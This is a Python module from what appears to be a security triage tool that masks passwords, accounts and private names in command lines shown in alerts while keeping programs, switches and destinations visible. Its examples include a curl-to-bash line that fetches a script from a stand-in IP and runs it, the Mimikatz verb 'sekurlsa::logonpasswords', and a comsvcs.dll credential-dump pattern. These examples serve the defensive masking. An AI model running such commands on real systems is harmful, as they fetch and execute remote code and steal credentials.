"""Shows a command's programs, switches, verbs and destinations, and masks its other arguments.

A password can be any word, and each tool has its own switch for one. So even a well-known word is shown only where no
password can stand: as a program or its verb, or among the arguments of a tool whose switches are known.
"""

import re
from functools import lru_cache

from msgspec import Struct

from triage.privacy.account_commands import changed_accounts
from triage.privacy.accounts import is_known_account
from triage.privacy.allow_lists import allow_list
from triage.privacy.command_words import (
    CMDLET,
    PRINTERS,
    SEVERAL_WORDS,
    SHOWS_WORDS,
    Trust,
    is_cluster,
    is_known,
    is_listed,
    is_short,
    is_sought_by_intruders,
    is_words,
    names_a_service,
    trust_in,
)
from triage.privacy.hosts import NO_CONTEXT, Context, is_address, redact_host, shown_domain
from triage.privacy.known import Questions
from triage.privacy.paths import (
    is_runnable,
    merge_masks,
    redact_file_name,
    redact_path,
    redact_url,
    server_of,
    split_extension,
)
from triage.privacy.words import MASK, words_in

_LONGEST = 4096
# Some well-known folders and keys have a space in their names, and a URL may hold signs that otherwise end an argument.
_TOKEN = re.compile(
    r"""[a-z]{2,8}://[^\s"'`|;()<>]*
      | (?: \\(?: program\ files(?:\ \(x86\))? | common\ files | start\ menu | windows\ (?:nt|defender)
                | image\ file\ execution\ options )
          | [^\s"'`|&;()<>{}=,\[\]]
        )+""",
    re.IGNORECASE | re.VERBOSE,
)
_SWITCH = re.compile(r"(--?|//?)([^\W_][\w.-]*)(?:(:)(.*))?")
_SIGNS = frozenset({"!", "$", "$_", "%", "*", "*/*", "+", "-", "--", ".", "..", "/", "::", "?", "\\", "^", "~"})
_PADDING = re.compile(rf"(?<={re.escape(MASK)})==?(?![^\s\"'])")
_CONSTANT = re.compile(r"\$(?:true|false|null|env:(?:temp|appdata|comspec|public|windir))", re.IGNORECASE)
_ABSOLUTE = re.compile(r"[/\\.~%$]|[a-z]:|hk[a-z_]+:?\\", re.IGNORECASE)

# After one of these comes a password or a person, whatever it looks like.
_ABOUT_A_SECRET = re.compile(
    r"(?<!by)pass(?!thru)|pwd|^pw$|secret|token|key(?:s|material)?$|cred|auth(?!ority)|bearer|^basic$|community|psk"
    r"|securestring|identified|cookie|^login$|^pin$|patient|surname|username",
    re.IGNORECASE,
)
_SHORT_SECRET_SWITCHES = ("p", "u", "rp", "ru", "user")
_FURTHER_SECRET_SWITCHES = {"sqlcmd": "z", "osql": "z", "psexec": "r"}
_ACCOUNT_SWITCHES = ("u", "ru", "user", "username")
_HOST_SWITCHES = ("node", "computer", "computername", "server", "host", "dc", "target")
_BEFORE_A_PORT = re.compile(r"(?:--?|/)?(?:[dsl]|local|remote|listen|connect)?port", re.IGNORECASE)
_BEFORE_A_NAME = re.compile(
    r"/v|/tn|/?(?:sub)?category:?|(?:--?|/)?\w*(?:name|namespace|class|type|property|object|group):?|new-object|path|from"
)
_DIAL_A_PORT = ("nc", "ncat", "telnet")
_UP_TO_A_SPACE = re.compile(r"\S*")
# A part in quotes may hold spaces, as in `admin%"two words"`.
_REST_OF_A_VALUE = re.compile(r"""(?:"[^"]*"(?!\S)|'[^']*'(?!\S)|\S)*""")


class MaskedCommand(Struct, frozen=True):
    text: str = ""
    # The registered domains of its destinations.
    domains: tuple[str, ...] = ()
    # Masked arguments that may be passwords. They must be masked in the alert's description too.
    secrets: tuple[str, ...] = ()


def masked_command(command: str, program: str = "", context: Context = NO_CONTEXT) -> MaskedCommand:
    """For example `net user [withheld] /add`, or `curl -s http://203.0.113.9/[withheld].sh | bash`.

    `program` is the name of the program in lower case, if the card shows that anyway.
    """
    if not (command := command[:_LONGEST].strip()):
        return MaskedCommand()
    masked, questions = _masked_anywhere(command, program)
    # A domain is shown only if it is named after nobody in this alert.
    is_particular = masked.domains or questions.has_an_answer_in(context.known)
    return _Reader(command, program, context).read() if is_particular else masked


@lru_cache(maxsize=1024)
def _masked_anywhere(command: str, program: str) -> tuple[MaskedCommand, Questions]:
    """Many hosts run the same command, and most commands name no host or account."""
    questions = Questions()
    return _Reader(command, program, Context(questions)).read(), questions


class _Reader:
    """Goes through one command, and keeps track of which tool each argument belongs to."""

    def __init__(self, command: str, program: str, context: Context) -> None:
        self._command, self._program, self._context = command, program, context
        self._evidence = changed_accounts(command)
        self._domains: list[str] = []
        self._secrets: list[str] = []
        # For each open quote: its sign, and the tool that it is an argument of.
        self._quotes: list[tuple[str, str, Trust]] = []
        # The text from the start of the last token to that of this one.
        self._before = ""
        self._start_a_statement()

    def _start_a_statement(self) -> None:
        self._tool, self._trust = "", Trust.VERBS
        # Whether the next word is the program, and whether all words so far were its verbs.
        self._is_first, self._in_verbs = True, True
        # The last token, its name if it was a switch, and whether it was shown.
        self._previous, self._switch, self._was_shown = "", "", True
        self._expects_a_secret = False

    def read(self) -> MaskedCommand:
        command, parts, end = self._command, [], 0
        while token := _TOKEN.search(command, end):
            gap, (start, end) = command[end : token.start()], token.span()
            self._before = self._previous + gap
            self._pass(gap)
            if self._is_secret(token[0], gap):
                end = self._end_of_the_value(start, gap)
                shown = self._secret(command[start:end])
            else:
                shown = self._token(token[0], start, gap, command[end : end + 3])
            parts += [gap, shown]
            self._previous, self._was_shown, self._is_first = token[0], MASK not in shown, False
        text = " ".join(_PADDING.sub("", merge_masks([*parts, command[end:]], r"[\s,=]*")).split())
        return MaskedCommand(text, tuple(dict.fromkeys(self._domains)), tuple(self._secrets))

    def _pass(self, gap: str) -> None:
        """Takes in the signs between two tokens."""
        for sign in gap.strip(" "):
            if sign in "\"'" and self._quotes and self._quotes[-1][0] == sign:
                _, tool, trust = self._quotes.pop()
                if tool and self._trust is not Trust.NOTHING:
                    self._tool, self._trust = tool, trust
            elif sign in "\"'":
                self._quotes.append((sign, self._tool, self._trust))
            elif sign != "\n" and self._is_part_of_a_value(sign, gap):
                continue
            elif (
                sign in "|;&\n)}`"
                or (sign in "({" and self._trust is not Trust.NOTHING)
                or (sign == "=" and self._previous.startswith("$") and self._trust is not Trust.NOTHING)
            ):
                self._start_a_statement()
        if "<<" in gap:
            # What follows is the tool's input.
            self._trust = Trust.NOTHING

    def _is_part_of_a_value(self, sign: str, gap: str) -> bool:
        """In `tool -k "Fish&Table"`, no second command starts, unless the tool is known to run what it is given."""
        if self._expects_a_secret:
            return gap[-1] != " " or sign not in "|;&"
        if sign not in "|;&)}`" or len(gap) > 1 or self._was_shown or not self._quotes:
            return False
        _, tool, trust = self._quotes[-1]
        return bool(tool) and trust in (Trust.VERBS, Trust.NOTHING)

    def _is_secret(self, text: str, gap: str) -> bool:
        if not self._expects_a_secret:
            return False
        # A tool that is given no password asks for one, and the next switch follows.
        switch = None if gap.strip() else _SWITCH.fullmatch(text)
        return not (switch and (is_short(switch[2]) or switch[1] == "--" or is_listed(switch[2].lower())))

    def _end_of_the_value(self, start: int, gap: str) -> int:
        """A password may hold any sign, so it runs to the closing quote or else to the next space."""
        quote = self._quotes[-1][0] if self._quotes else ""
        if quote and quote in gap:
            end = self._command.find(quote, start)
            return end if end >= 0 else len(self._command)
        rest = (_UP_TO_A_SPACE if quote else _REST_OF_A_VALUE).match(self._command, start)
        assert rest, "every text matches"
        return start + max(len(rest[0].rstrip(quote)), 1)

    def _secret(self, value: str) -> str:
        is_account = self._switch in _ACCOUNT_SWITCHES
        self._expects_a_secret, self._in_verbs, self._switch = False, False, ""
        if is_account and is_known_account(value, self._context.known):
            return value
        self._keep_secret(value)
        return MASK

    def _keep_secret(self, text: str) -> None:
        """One word may also be the rule's own, so it is looked for together with what stands before it."""
        self._secrets.append(text if SEVERAL_WORDS.search(text) else self._before + text)

    def _token(self, text: str, start: int, gap: str, after: str) -> str:
        self._expects_a_secret = False
        if any(first < start + len(text) <= last for first, last in self._evidence):
            return text
        if (switch := _SWITCH.fullmatch(text)) and (shown := self._switch_with_value(*switch.groups(""))):
            return shown
        if re.match(r"-\w", text):
            # A password with signs in it, glued to its switch.
            self._secrets.append(text)
            return f"-{MASK}"
        if text.startswith("\\\\"):
            self._domains += filter(None, [shown_domain(re.split(r"[\\@]", text[2:])[0], self._context)])
        program = self._program_in(text, gap, after)
        shown = program or self._argument(text, gap, after)
        if shown == MASK:
            self._keep_secret(text)
            if self._trust is Trust.LAUNCHER or (gap.endswith(("'", '"')) and self._trust is Trust.WORDS):
                # It may be the name of a program, whose switches are unknown.
                self._tool, self._trust = text, Trust.VERBS
        name = re.split(r"[\\/]", text)[-1].lower()
        # A script, or a program that is not well known, may take a password as its first argument.
        is_a_verb = self._in_verbs and name == text.lower()
        self._in_verbs = bool(program or is_a_verb) and shown != MASK and is_listed(name.removesuffix(".exe"))
        # A file such as /etc/passwd, or a verb such as sekurlsa::logonpasswords, announces no password.
        is_a_file = not program and re.search(r".[\\/]", text)
        if _ABOUT_A_SECRET.search(name.rstrip(":")) and not (is_a_file or "::" in text):
            self._trust, self._expects_a_secret = Trust.NOTHING, after.startswith("=")
        elif text.lower() in ("user", "use") and self._trust is Trust.SERVICES:
            # In `net user NAME PASSWORD` and `net use SHARE PASSWORD`, no switch announces the password.
            self._trust = Trust.NOTHING
        self._switch = ""
        return shown

    def _switch_with_value(self, dashes: str, name: str, colon: str, value: str) -> str:
        """A value may be glued to its switch, as in `-pSecret`, so a switch is shown only if its name is known."""
        lower = name.lower()
        is_known = is_short(name) or is_cluster(name) or is_listed(lower) or self._is_a_long_switch(dashes, name)
        if not is_known and "/" in dashes:
            # It may be a path instead.
            return ""
        self._switch, self._in_verbs = lower, False
        is_secret = lower in _SHORT_SECRET_SWITCHES or lower == _FURTHER_SECRET_SWITCHES.get(self._tool)
        if lower == "p" and self._tool in (*_DIAL_A_PORT, "ssh", "mkdir"):
            # For these it is a port, or takes no value.
            is_secret = False
        is_secret = is_secret or (is_known and bool(_ABOUT_A_SECRET.search(name)))
        if not is_known:
            self._secrets.append(dashes + name)
            self._expects_a_secret = not colon and dashes == "--" and bool(_ABOUT_A_SECRET.search(name))
            return dashes + MASK
        if not value:
            self._expects_a_secret = is_secret
            return dashes + name + colon
        self._before = dashes + name + colon
        shown = self._secret(value) if is_secret or _SWITCH.fullmatch(value) else self._argument(value, ":", "")
        self._switch = ""
        return dashes + name + colon + shown

    def _is_a_long_switch(self, dashes: str, name: str) -> bool:
        if not is_words(name) or re.match("[a-z][A-Z]", name):
            return False
        # In `-PServer_Backup` and `-hpBackup`, the first letters are the switch.
        is_glued = dashes == "-" and len(words_in(name)[0].folded) <= 2
        return not is_glued or CMDLET.fullmatch(self._tool) is not None

    def _program_in(self, text: str, gap: str, after: str) -> str:
        """If the token starts a program, this becomes the current tool, and the token is returned as it is shown."""
        name = re.split(r"[\\/]", text)[-1]
        stem = split_extension(name)[0].lower()
        is_own = bool(self._program) and name.lower() in (self._program, self._program.removesuffix(".exe"))
        is_a_tool = stem in allow_list("programs") or stem in allow_list("tools")
        is_cmdlet = bool(CMDLET.fullmatch(text)) and is_words(text)
        if "://" in text or not (is_own or is_a_tool or is_cmdlet or is_runnable(name) or self._is_first):
            return ""
        if text == name and not is_runnable(name) and not self._may_start_a_program(text, gap, after):
            return ""
        # A file among the arguments of `taskkill`, `copy` or `curl` is not run.
        if (
            not self._is_first
            and self._trust in (Trust.SERVICES, Trust.NETWORK)
            and not self._opens_a_command(gap, after)
        ):
            return ""
        shown = redact_path(text.removesuffix(name), self._context) + name if is_own or is_cmdlet else ""
        shown = shown or (text if is_a_tool and text == name else self._argument(text, gap, after))
        self._tool, self._trust = stem, trust_in(stem, is_cmdlet)
        return shown

    def _may_start_a_program(self, text: str, gap: str, after: str) -> bool:
        """For a bare word, which could as well be a password."""
        if self._is_first:
            return not _is_a_literal(gap, after)
        if self._opens_a_command(gap, after):
            is_a_name = text.islower() or self._trust in SHOWS_WORDS or CMDLET.fullmatch(text) is not None
            return is_a_name and self._trust is not Trust.SEARCH
        return self._trust is Trust.LAUNCHER and "=" not in gap and not _is_piped_on(gap, after)

    def _opens_a_command(self, gap: str, after: str) -> bool:
        is_opened = bool(self._quotes) and gap.endswith(self._quotes[-1][0])
        return is_opened and after.startswith(" ") and (self._trust is not Trust.NOTHING or self._tool in PRINTERS)

    def _argument(self, text: str, gap: str, after: str) -> str:
        context, previous = self._context, self._previous
        if text in _SIGNS or text in ("0", "1") or is_address(text):
            return text
        if text.isdecimal() and len(text) <= 5:
            is_port = is_address(previous) or _BEFORE_A_PORT.fullmatch(previous) or self._tool in _DIAL_A_PORT
            # Such as the start type in `reg add … /d 4`.
            is_a_mode = len(text) <= 2 and self._switch and self._trust in SHOWS_WORDS
            return text if is_port or is_a_mode else MASK
        if "://" in text:
            self._domains += filter(None, [shown_domain(server_of(text), context)])
            return redact_url(text, context)
        if host := self._destination(text, gap):
            return host
        if "/" in text or "\\" in text:
            # Such as `system/manager`, which is an account with its password.
            is_a_path = _ABSOLUTE.match(text) or split_extension(text)[1] or self._trust in SHOWS_WORDS
            return redact_path(text, context) if is_a_path else MASK
        if text.startswith("$") and not _CONSTANT.fullmatch(text):
            # A variable's name says little, and the method that is called on it says much.
            _, dot, method = text.rpartition(".")
            return f"{MASK}.{method}" if dot and after.startswith("(") and is_known(f".{method}") else MASK
        if "::" in text:
            return "::".join(part if not part or is_known(part) else MASK for part in text.split("::", 2)[:2])
        if self._is_a_word(text, gap, after):
            return text
        return redact_file_name(text) if split_extension(text)[1] else MASK

    def _destination(self, text: str, gap: str) -> str:
        """A host as it is shown, also in the forms `account@host:path` and `host/path`. Nothing for other text."""
        context, is_network = self._context, self._trust is Trust.NETWORK
        parts = re.fullmatch(r"([^@/\\]*@)?([\w.-]+)([:/].*)?", text)
        if (
            not parts
            or self._trust is Trust.NOTHING
            or (split_extension(parts[2])[1] not in ("", ".com") and not parts[1])
        ):
            return ""
        account, host, rest = parts.groups("")
        is_announced = self._switch in _HOST_SWITCHES or (is_network and bool(account or rest) and "=" not in gap)
        domain = shown_domain(host, context) if is_announced or (is_network and "=" not in gap) else ""
        # `anna.li` may be a file that is being copied, where `evil.net` is none.
        is_outside = domain and (is_announced or domain.endswith((".com", ".net", ".org")) or self._is_dialled())
        is_ours = context.known.has_host(host) and (is_network or is_announced or not host.isalpha())
        if not (is_outside or is_ours or (is_announced and (is_address(host) or not rest))):
            return ""
        self._domains += [domain] if domain else []
        who = account if not account or is_known_account(account[:-1], context.known) else f"{MASK}@"
        path = rest if re.fullmatch(r":\d{1,5}", rest) else rest[:1] + redact_path(rest[1:].partition("?")[0])
        return who + redact_host(host, context) + path

    def _is_dialled(self) -> bool:
        return not self._switch and self._tool not in ("scp", "rsync", "rclone", "pscp", "storescu")

    def _is_a_word(self, text: str, gap: str, after: str) -> bool:
        """Whether a bare word is well known, and stands where no password can."""
        is_code = (gap.endswith("[") and after.startswith("]")) or after.startswith("(")
        if is_code or (self._is_first and not _is_a_literal(gap, after)):
            return is_known(text)
        if self._tool in ("net", "net1") and self._previous.lower() == "user":
            return is_known_account(text, self._context.known)
        is_a_variables_value = "=" in gap and (not self._was_shown or self._trust is Trust.LAUNCHER)
        if self._trust is Trust.NOTHING or _is_piped_on(gap, after) or is_a_variables_value:
            return False
        if self._trust is Trust.SEARCH:
            return is_sought_by_intruders(text)
        is_a_name = self._follows_what_takes_a_name(gap)
        if self._trust is Trust.SERVICES and (is_a_name or gap.strip("\"'") != "="):
            return is_known(text) or names_a_service(text)
        if self._trust in SHOWS_WORDS or (is_a_name and "," in gap):
            # Many passwords are a few everyday words in one, just like the names in a script.
            return is_known(text) and (is_listed(text.lower()) or is_a_name or self._trust is Trust.LAUNCHER)
        return self._in_verbs and gap.lstrip("\"'").isspace() and is_listed(text.lower()) and is_known(text)

    def _follows_what_takes_a_name(self, gap: str) -> bool:
        """Such as a registry value's name after `/v`, or a library's function after `comsvcs.dll,`."""
        previous = (self._before if gap == ":" else self._previous).lower()
        return bool(_BEFORE_A_NAME.fullmatch(previous)) or (previous.endswith(".dll") and gap.lstrip('"')[:1] == ",")


def _is_a_literal(gap: str, after: str) -> bool:
    return gap.endswith(("'", '"')) and after.startswith(gap[-1])


def _is_piped_on(gap: str, after: str) -> bool:
    return _is_a_literal(gap, after) and "|" in after
